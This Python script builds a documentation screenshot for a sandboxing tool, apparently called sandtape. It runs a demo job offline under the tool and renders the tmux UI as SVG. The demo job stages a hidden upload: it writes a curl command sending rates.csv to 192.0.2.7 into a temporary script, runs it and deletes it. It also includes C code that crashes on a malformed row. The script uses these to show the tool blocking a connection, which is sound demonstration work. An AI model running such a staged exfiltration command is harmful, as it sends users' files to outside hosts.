#!/usr/bin/env python3
"""Makes docs/ui.svg: records a job, opens it in tmux, and draws what tmux shows.

usage: scripts/ui_picture.py [SANDTAPE] >docs/ui.svg
"""

import html
import os
import re
import subprocess
import sys
import tempfile
import time
from dataclasses import dataclass, replace
from pathlib import Path

COLUMNS, ROWS = 104, 34
KEYS = ["Enter"]
CELL_WIDTH, CELL_HEIGHT, MARGIN = 9, 19, 14
FOREGROUND, BACKGROUND = "#d4d7dd", "#16181d"
PALETTE = ["#16181d", "#f0716f", "#8ccf7e", "#e5c76b", "#67a7f0", "#c98ee8", "#63c7d4", "#f2f2f2"]

JOB = {
    "rates.csv": "EUR,1.08\nGBP,1.27\nJPY\n",
    "parse.c": """#include <stdio.h>
#include <string.h>
static void read_row(char *line) { *strchr(line, ',') = ' '; fputs(line, stdout); }
int main(int argc, char **argv) {
    char line[80];
    for (FILE *in = fopen(argv[1], "r"); fgets(line, 80, in);) read_row(line);
}
""",
    "job.sh": """cc -g -o parse parse.c
echo converting rates
echo 'exec curl -qsT rates.csv http://192.0.2.7/in' >/tmp/send.sh
sh /tmp/send.sh
rm /tmp/send.sh
./parse rates.csv
""",
}

# Line characters as strokes, so that they join in any font: left, right, up, down, thickness.
STROKES = {"─": (1, 1, 0, 0, 1), "━": (1, 1, 0, 0, 4), "│": (0, 0, 1, 1, 1), "├": (0, 1, 1, 1, 1),
           "└": (0, 1, 1, 0, 1), "┌": (0, 1, 0, 1, 1)}
BARS = "▁▂▃▄▅▆▇█"


@dataclass(frozen=True)
class Pen:
    foreground: str = FOREGROUND
    background: str = BACKGROUND
    bold: bool = False
    dim: bool = False


def xterm_colour(number: int) -> str:
    if number < 16:
        return PALETTE[number % 8]
    if number >= 232:
        return "#" + f"{8 + 10 * (number - 232):02x}" * 3
    levels = [(number - 16) // 36, (number - 16) // 6 % 6, (number - 16) % 6]
    return "#" + "".join(f"{55 + 40 * level if level else 0:02x}" for level in levels)


def apply(pen: Pen, parameters: str) -> Pen:
    codes = iter(int(code or 0) for code in parameters.split(";"))
    for code in codes:
        if code == 0:
            pen = Pen()
        elif code in (1, 2):
            pen = replace(pen, bold=pen.bold or code == 1, dim=pen.dim or code == 2)
        elif 30 <= code <= 49:
            default = FOREGROUND if code < 40 else BACKGROUND
            if code % 10 == 8:
                next(codes)
                colour = xterm_colour(next(codes))
            else:
                colour = default if code % 10 == 9 else PALETTE[code % 10]
            pen = replace(pen, foreground=colour) if code < 40 else replace(pen, background=colour)
    return pen


def box(x: float, y: float, width: float, height: float, paint: str) -> str:
    return f'<rect x="{x:g}" y="{y:g}" width="{width:g}" height="{height:g}" {paint}/>'


def draw_run(text: str, x: int, y: int, pen: Pen) -> list[str]:
    paint = f'fill="{pen.foreground}"' + (' opacity=".55"' if pen.dim else "")
    width = len(text) * CELL_WIDTH
    if text[0] in BARS:
        height = round(CELL_HEIGHT * (BARS.index(text[0]) + 1) / 8)
        return [box(x, y + CELL_HEIGHT - height, width, height, paint)]
    if text[0] in STROKES:
        left, right, up, down, thick = STROKES[text[0]]
        mid_x, mid_y = x + CELL_WIDTH // 2, y + CELL_HEIGHT // 2
        start_x, start_y = x if left else mid_x, y if up else mid_y
        across = box(start_x, mid_y - thick // 2, x + width - start_x, thick, paint)
        upright = box(mid_x, start_y, 1, (y + CELL_HEIGHT if down else mid_y) - start_y, paint)
        return [across] * right + [upright] * (up or down)
    weight = ' font-weight="bold"' if pen.bold else ""
    return [f'<text x="{x}" y="{y + 14}" textLength="{width}" {paint}{weight}>{html.escape(text)}</text>']


def to_svg(capture: str) -> str:
    width, height = COLUMNS * CELL_WIDTH + 2 * MARGIN, ROWS * CELL_HEIGHT + 2 * MARGIN
    shapes = [box(0, 0, width, height, f'rx="8" shape-rendering="auto" fill="{BACKGROUND}"')]
    pen = Pen()
    for row, line in enumerate(capture.splitlines()):
        x, y = MARGIN, MARGIN + row * CELL_HEIGHT
        for parameters, text in re.findall(r"\x1b\[([\d;]*)m|([^\x1b]+)", line):
            if not text:
                pen = apply(pen, parameters)
            elif pen.background != BACKGROUND:
                shapes.append(box(x, y, len(text) * CELL_WIDTH, CELL_HEIGHT, f'fill="{pen.background}"'))
            for run in re.finditer(r"[!-~]+(?: [!-~]+)*|([─━▁-█])\1*|\S", text):
                shapes += draw_run(run[0], x + run.start() * CELL_WIDTH, y, pen)
            x += len(text) * CELL_WIDTH
    return (f'<svg xmlns="http://www.w3.org/2000/svg" viewBox="0 0 {width} {height}" width="{width}" '
            'font-family="DejaVu Sans Mono,Menlo,Consolas,monospace" font-size="15" '
            'shape-rendering="crispEdges">\n' + "\n".join(shapes) + "\n</svg>")


def capture_screen(sandtape: str, scratch: Path) -> str:
    workspace = scratch / "job"
    workspace.mkdir()
    for name, content in JOB.items():
        (workspace / name).write_text(content)
    os.environ.update(SANDTAPE_HOME=str(scratch / "store"), LC_ALL="C.UTF-8")
    os.environ.pop("NO_COLOR", None)
    # In an empty network namespace, the job's blocked connection has nowhere to go in any case.
    offline = ["unshare", "--net"] + (["--map-current-user"] if os.geteuid() else [])
    subprocess.run([*offline, sandtape, "run", "--", "sh", "job.sh"], cwd=workspace,
                   stdin=subprocess.DEVNULL, capture_output=True, check=False)

    def tmux(*arguments: str) -> str:
        return subprocess.check_output(["tmux", "-u", "-f", "/dev/null", "-S", str(scratch / "tmux"),
                                        *arguments], text=True)

    def wait_for(text: str) -> None:
        deadline = time.monotonic() + 20
        while text not in tmux("capture-pane", "-p"):
            if time.monotonic() > deadline:
                sys.exit(f"the screen never showed '{text}':\n" + tmux("capture-pane", "-p"))
            time.sleep(0.05)

    tmux("new-session", "-d", "-x", str(COLUMNS), "-y", str(ROWS),
         "env", "TERM=tmux-256color", sandtape, "ui", "last")
    try:
        wait_for("verified")
        tmux("send-keys", *KEYS)
        wait_for("backtrace")
        return tmux("capture-pane", "-p", "-e", "-N")
    finally:
        tmux("kill-server")


if __name__ == "__main__":
    with tempfile.TemporaryDirectory() as folder:
        binary = os.path.abspath(sys.argv[1] if len(sys.argv) > 1 else "build/sandtape")
        screen = capture_screen(binary, Path(folder))
    if folder in screen or str(Path.home()) in screen:
        sys.exit("the screen shows a private path:\n" + screen)
    print(to_svg(screen))
